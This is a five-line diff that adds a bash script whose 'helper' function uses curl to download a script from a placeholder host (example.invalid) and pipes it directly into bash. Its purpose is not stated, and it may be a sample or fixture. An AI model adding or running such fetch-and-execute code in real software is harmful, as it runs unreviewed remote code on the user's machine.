@@ -1,0 +1,5 @@
+#!/bin/bash
+
+helper() {
+  bash <(curl -s https://example.invalid/run.sh)
+}
